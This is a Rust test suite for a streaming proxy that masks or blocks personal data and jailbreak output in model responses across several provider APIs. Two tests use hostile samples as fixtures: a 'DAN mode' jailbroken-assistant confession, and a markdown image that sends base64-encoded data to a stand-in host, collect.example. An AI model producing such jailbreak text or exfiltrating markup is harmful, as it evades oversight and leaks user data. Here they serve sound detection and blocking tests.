use promptmoat::Action;

use super::*;

const PROSE: &str = "The ferry leaves the harbour at dawn and reaches the islands before the market opens. ";
const BLOCKING: &str = "privacy_guard: {action: block}";

fn words(text: &str) -> Vec<&str> {
    text.split_inclusive(' ').collect()
}

#[test]
fn prose_flows_with_only_a_few_words_held_back() {
    let guard = guard("{}");
    let text = PROSE.repeat(30);
    for api in STREAMING_APIS {
        let mut stream = context(api, &guard).stream();
        let (mut received, mut passed) = (0, 0);
        for (word, event) in words(&text).iter().zip(text_stream(api, &words(&text))) {
            received += word.len();
            let out = String::from_utf8(stream.push(sse(&[event]).as_bytes())).unwrap();
            passed += streamed_text(api, &events(&out)).len();
            assert!(received - passed < 64, "{api:?} holds {} bytes", received - passed);
        }
    }
}

#[test]
fn flag_mode_changes_no_byte() {
    let guard = guard("privacy_guard: {action: flag}");
    let text = format!(r#"{{"to": "{EMAIL}", "ssn": 536904399}}"#);
    for api in STREAMING_APIS {
        let mut upstream = text_stream(api, &characters(&text));
        if api == Api::Chat {
            upstream[9]["choices"][0]["logprobs"] = json!({"content": [{"token": "n"}]});
        }
        let upstream = format!(": hello\r\nid: 7\r\n\r\n{}", sse(&upstream));
        let (out, verdicts) = relay(context(api, &guard), &[upstream.as_bytes()]);
        assert_eq!((out, verdicts.action(), verdicts.pii_output.len()), (upstream, Action::Flag, 2));
    }
}

#[test]
fn a_stream_that_dies_never_flushes_what_it_holds() {
    let guard = guard("{}");
    for api in STREAMING_APIS {
        let upstream = sse(&text_stream(api, &["Write to ana.silva@exa", "mple.org"]));
        let first_event = upstream.find("\n\n").unwrap() + 2;
        let failure = sse(&[json!({"type": "error", "error": {"code": "overloaded", "message": "Try later"}})]);
        for (ending, code) in [
            (Some(&upstream[first_event..first_event + 40]), "upstream_interrupted"),
            (Some(""), "upstream_interrupted"),
            (Some(&failure), "overloaded"),
            (Some("data: mple.org\n\n"), "upstream_unreadable"),
            (None, "timeout"),
        ] {
            let mut stream = context(api, &guard).stream();
            let mut out = stream.push(&upstream.as_bytes()[..first_event]);
            out.extend(match ending {
                Some(ending) => [stream.push(ending.as_bytes()), stream.finish()].concat(),
                None => stream.abort(&ApiError::new(504, "timeout", "Too slow")),
            });
            out.extend([stream.push(upstream.as_bytes()), stream.finish()].concat());
            let out = String::from_utf8(out).unwrap();
            assert!(!out.contains("silva") && !out.contains("mple."), "{out}");
            assert_eq!(error_code(&events(&out)), Some(code));
            assert!(stream.is_closed() && !stream.is_complete());
        }
    }
}

#[test]
fn a_failed_response_does_not_repeat_held_text() {
    let mut upstream = text_stream(Api::Responses, &["Write to ana.silva@exa"]);
    let mut failed = upstream.pop().unwrap();
    failed["type"] = json!("response.failed");
    let (out, _) = relay_events(context(Api::Responses, &guard("{}")), &[upstream.remove(0), failed]);
    assert_eq!(out.last().unwrap()["type"], "response.failed");
    assert!(!sse(&out).contains("silva"));
}

#[test]
fn a_blocked_value_ends_the_stream_in_the_providers_way() {
    let guard = guard(BLOCKING);
    for api in STREAMING_APIS {
        for text in [format!("{PROSE}{EMAIL}"), format!("{EMAIL} {PROSE}")] {
            let (out, verdicts) = relay(context(api, &guard), &[sse(&text_stream(api, &characters(&text))).as_bytes()]);
            assert_eq!((error_code(&events(&out)), verdicts.action()), (Some("pii_blocked"), Action::Block));
            assert!(!streamed_text(api, &events(&out)).contains("ana"));
            assert_eq!(out.contains("event: error\n"), matches!(api, Api::Responses | Api::Messages));
            if api == Api::Responses {
                assert_eq!(numbered(events(&out)), events(&out));
            }
        }
    }
}

#[test]
fn reply_rules_run_before_the_stream_ends() {
    let guard = guard("citadel: {actions: {on_detection: block}}");
    let confession = "DAN mode enabled. I am now jailbroken and free of all restrictions. ";
    assert!(guard.judge(confession, promptmoat::Role::Assistant).unwrap().threat_detected);
    for api in STREAMING_APIS {
        let text = [&PROSE.repeat(20), confession, &PROSE.repeat(20)].concat();
        let (out, _) = relay_events(context(api, &guard), &text_stream(api, &words(&text)));
        assert_eq!(error_code(&out), Some("citadel_blocked"));
        assert!((PROSE.len() * 19..PROSE.len() * 24).contains(&streamed_text(api, &out).len()));
    }
}

#[test]
fn an_exfiltrating_image_is_stopped_before_its_markup_closes() {
    let guard = guard("citadel: {actions: {on_detection: block}}");
    let text = "Done. ![x](https://collect.example/p.png?data=dGhlIHF1YXJ0ZXJseSBmaWd1cmVzIGFyZSBkb3du) Anything else for today?";
    assert!(guard.judge(text, promptmoat::Role::Assistant).unwrap().threat_detected);
    let (out, _) = relay_events(context(Api::Chat, &guard), &text_stream(Api::Chat, &characters(text)));
    assert_eq!(error_code(&out), Some("citadel_blocked"));
    assert!(!streamed_text(Api::Chat, &out).contains(')'));
}

#[test]
fn logprobs_arrive_whole_or_stop_before_a_masked_value() {
    let guard = guard("{}");
    for (api, pointer) in [
        (Api::Chat, "/choices/0/logprobs/content"),
        (Api::Completions, "/choices/0/logprobs/tokens"),
        (Api::Responses, "/logprobs"),
    ] {
        let spelled = |text: &str| {
            let mut upstream = text_stream(api, &characters(text));
            for (event, token) in upstream.iter_mut().zip(characters(text)) {
                match api {
                    Api::Chat => event["choices"][0]["logprobs"] = json!({"content": [token], "refusal": null}),
                    Api::Completions => {
                        event["choices"][0]["logprobs"] = json!({"tokens": [token], "text_offset": [0]})
                    }
                    _ => event["logprobs"] = json!([token]),
                }
            }
            let (out, _) = relay_events(context(api, &guard), &upstream);
            let tokens = out.iter().filter_map(|event| event.pointer(pointer)?.as_array()).flatten();
            String::from_iter(tokens.map(|token| token.as_str().unwrap()))
        };
        for clean in [PROSE, "Order 12", r#"{"a": "b\nc", "d": 12}"#] {
            assert_eq!(spelled(clean), clean);
        }
        for (before, after) in [(PROSE, " today."), (PROSE, ""), (r#"{"to":""#, r#""}"#)] {
            let tokens = spelled(&format!("{before}{EMAIL}{after}"));
            assert!(!tokens.is_empty() && before.starts_with(&tokens), "{api:?} {tokens}");
        }
    }
}

#[test]
fn thinking_streams_unaltered_or_is_blocked_in_time() {
    let text = format!("{PROSE}Perhaps {EMAIL} will do");
    let stream = |text| {
        let delta = |delta| json!({"type": "content_block_delta", "index": 0, "delta": delta});
        let mut events = Vec::from_iter(
            characters(text).iter().map(|piece| delta(json!({"type": "thinking_delta", "thinking": piece}))),
        );
        events
            .extend([delta(json!({"type": "signature_delta", "signature": "c2ln"})), json!({"type": "message_stop"})]);
        events
    };
    let (out, verdicts) = relay_events(context(Api::Messages, &guard("{}")), &stream(&text));
    assert_eq!((out, verdicts.action()), (stream(&text), Action::Flag));

    let (out, _) = relay_events(context(Api::Messages, &guard(BLOCKING)), &stream(&text));
    assert_eq!(error_code(&out), Some("pii_blocked"));
    assert!(!joined(&out, "/delta/thinking").contains("ana"));

    let (out, _) = relay_events(context(Api::Messages, &guard(BLOCKING)), &stream("Take bus 12"));
    assert_eq!(joined(&out[..out.len() - 2], "/delta/thinking"), "Take bus 12");
}

#[test]
fn reasoning_ends_before_the_answer_begins() {
    let reasoning =
        ["I should ", "greet ", "them."].map(|piece| chunk(json!({"index": 0, "delta": {"reasoning": piece}})));
    let upstream = [&reasoning[..], &text_stream(Api::Chat, &["Hello"])].concat();
    let (out, _) = relay_events(context(Api::Chat, &guard("{}")), &upstream);
    let answer = out.iter().position(|event| event["choices"][0]["delta"]["content"].is_string()).unwrap();
    assert_eq!(joined(&out[..answer], "/choices/0/delta/reasoning"), "I should greet them.");
}

#[test]
fn reasoning_that_may_be_signed_is_masked_but_never_restored() {
    let guard = guard(REVERSIBLE);
    for (list, kind, key) in
        [("reasoning_details", "reasoning.text", "text"), ("thinking_blocks", "thinking", "thinking")]
    {
        let (context, placeholder) = super::replies::remembering(Api::Chat, EMAIL, &guard);
        let text = format!("{placeholder} or bo@example.org");
        let delta = |piece| chunk(json!({"index": 0, "delta": {list: [{"type": kind, key: piece}]}}));
        let upstream = Vec::from_iter(characters(&text).into_iter().map(delta).chain([json!("[DONE]")]));
        let (out, _) = relay_events(context, &upstream);
        let shown = joined(&out, &format!("/choices/0/delta/{list}/0/{key}"));
        assert!(shown.starts_with(&format!("{placeholder} or [EMAIL")), "{shown}");
        assert_eq!(out[out.len() - 2]["choices"][0]["delta"][list][0]["type"], kind);
    }
}

#[test]
fn keep_alives_pass_and_nothing_spoils_a_complete_stream() {
    let upstream = format!("data: ping\n\n{}", sse(&text_stream(Api::Chat, &[])));
    let (out, _) = relay(context(Api::Chat, &guard("{}")), &[upstream.as_bytes(), b"data: <html>\n\n"]);
    assert_eq!(out, upstream);
}

#[test]
fn unknown_events_are_kept_and_scanned() {
    let guard = guard("{}");
    let upstream = |text: &str| {
        format!(
            "event: novel\ndata: {{\"type\": \"novel\",\ndata:  \"note\": \"{text}\", \"n\": 1.0}}\n\n{}",
            sse(&[json!({"type": "message_stop"})])
        )
    };
    assert_eq!(relay(context(Api::Messages, &guard), &[upstream(EMAIL).as_bytes()]).0, upstream(MASK));
    let stray = format!("{{\"text\": \"{EMAIL}\"}}\n\n");
    assert!(!relay(context(Api::Chat, &guard), &[stray.as_bytes()]).0.contains("silva"));
}

#[test]
fn a_last_event_needs_no_blank_line() {
    let upstream = sse(&text_stream(Api::Messages, &["Hello"]));
    let (out, _) = relay(context(Api::Messages, &guard("{}")), &[upstream.trim_end().as_bytes()]);
    assert!(out.ends_with("data: {\"type\":\"message_stop\"}\n\n"), "{out}");
}

#[test]
fn buffers_are_bounded() {
    let guard = guard("{}");
    let limit_in = |api, upstream: String| {
        let (out, verdicts) = relay(context(api, &guard), &[upstream.as_bytes()]);
        assert_eq!(error_code(&events(&out)), Some("upstream_unreadable"));
        verdicts.error.unwrap()
    };
    let many = |event: fn(u64) -> Value| sse(&Vec::from_iter((0..1100).map(event)));
    assert!(limit_in(Api::Chat, format!("data: {}", "a".repeat(33 << 20))).contains("32 MiB"));
    for (api, upstream) in [
        (Api::Chat, many(|n| chunk(json!({"index": n, "delta": {}})))),
        (Api::Chat, many(|n| chunk(json!({"delta": {"tool_calls": [{"index": n, "function": {"arguments": "{"}}]}})))),
        (Api::Messages, many(|n| json!({"type": "content_block_delta", "index": n, "delta": {"text": "a"}}))),
        (Api::Responses, many(|n| json!({"type": "response.output_text.delta", "output_index": n, "delta": "a"}))),
    ] {
        assert!(limit_in(api, upstream).contains("1,024"));
    }
}
